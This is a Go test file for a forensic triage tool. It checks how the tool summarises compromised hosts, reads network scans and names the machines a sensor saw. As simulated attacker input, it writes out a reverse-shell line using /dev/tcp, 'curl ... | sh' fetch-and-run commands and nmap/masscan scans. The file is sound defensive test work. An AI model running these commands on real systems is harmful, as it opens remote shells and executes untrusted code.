package triage

import (
	"fmt"
	"strings"
	"testing"
	"time"

	"github.com/stretchr/testify/assert"
)

func TestAnAssumptionIsSaidOnceWithItsHosts(t *testing.T) {
	s := site{}
	for _, name := range []string{"web", "db", "mail"} {
		s["logs-"+name+"/auth.log"] = "Mar 10 09:00:00 " + name + " sshd[1]: Accepted password for ana from 198.51.100.1 port 1 ssh2\n"
	}
	hostsBySentence := func() map[string]string {
		hosts := map[string]string{}
		analysis, _ := s.examine(t)
		for _, assumption := range analysis.Assumptions {
			names, sentence, _ := strings.Cut(assumption, ": ")
			assert.NotContains(t, hosts, sentence)
			hosts[sentence] = names
		}
		return hosts
	}
	const inUTC = "Local times were read as UTC, since the evidence names no zone; give --tz if that is wrong."
	const separate = "The host's folder was treated as a separate machine, because its logs give that host name. If the hosts of this case are really one machine, put their files in one folder."
	assert.Subset(t, hostsBySentence(), map[string]string{inUTC: "All hosts", separate: "All hosts"})

	s["paris/etc/hostname"] = "paris\n"
	s["paris/etc/timezone"] = "Europe/Paris\n"
	s.login("paris", 0, "ana", office, 0)
	assert.Subset(t, hostsBySentence(), map[string]string{inUTC: "db, mail and web", separate: "db, mail and web"})
}

func TestASummaryDoesNotGrowWithTheHosts(t *testing.T) {
	names := strings.Fields("ash birch cedar elm fir hazel larch oak pine yew")
	s := newSite(names...)
	s.guess("ash", 0, attacker)
	for i := 1; i < 6; i++ {
		s.login(names[i], time.Duration(i)*time.Minute, "root", fmt.Sprint("10.0.0.", i), time.Hour)
	}
	analysis, _ := s.examine(t)
	assert.Contains(t, analysis.Summary, "Compromised: ash, birch, cedar and 3 more. An intruder got in at 2024-03-10 14:00:00 UTC, on ash.")
	assert.Len(t, analysis.Hops, 5)
	assert.Equal(t, 1, strings.Count(analysis.Summary, "14:00:00"))
	assert.Less(t, len(analysis.Summary), 300, analysis.Summary)
}

func TestANetworkIsNotTakenForAMachine(t *testing.T) {
	for command, want := range map[string]string{
		"nmap -sn 10.9.2.0/24":          "examine the network 10.9.2.0/24",
		"nmap -p22 10.9.2.7/24":         "examine the network 10.9.2.7/24",
		"nmap -p22 10.9.2.1-99":         "examine the network 10.9.2.1-99",
		"masscan -p22 203.0.114.0/24":   "examine the network 203.0.114.0/24",
		"nmap -p22 10.9.2.7/32":         "examine 10.9.2.7",
		"nmap -p22 10.9.2.7":            "examine 10.9.2.7",
		"curl 203.0.114.7/8 | sh":       "block 203.0.114.7",
		"curl http://203.0.114.0/24|sh": "block 203.0.114.0",
	} {
		s := newSite("web")
		s.guess("web", 0, attacker)
		s.typed("web", "bo", time.Minute, command)
		analysis, _ := s.examine(t)
		assert.Contains(t, stepsOf(analysis.Result), want, command)
		if network, isNetwork := strings.CutPrefix(want, "examine the network "); isNetwork {
			first := network[:strings.IndexAny(network, "/-")]
			assert.NotContains(t, stepsOf(analysis.Result), "examine "+first)
			assert.NotContains(t, indicatorValues(analysis.Result), first)
		}
	}
}

func TestAStepNamesTheMachineThatASensorSaw(t *testing.T) {
	const server, laptop = "203.0.113.77", "10.0.7.7"
	s := newSite("web", "db")
	s.guess("web", 0, attacker)
	s.typed("web", "bo", time.Minute, "bash -i >& /dev/tcp/"+server+"/443 0>&1")
	s.flow("sensor", time.Hour, laptop, server, 4<<30)
	analysis, _ := s.examine(t)
	assert.Subset(t, stepsOf(analysis.Result), []string{"examine " + laptop, "examine what data was taken on " + laptop})
	for _, step := range analysis.Recommendations {
		assert.NotEqual(t, "sensor", step.Host, step.Target)
	}
}
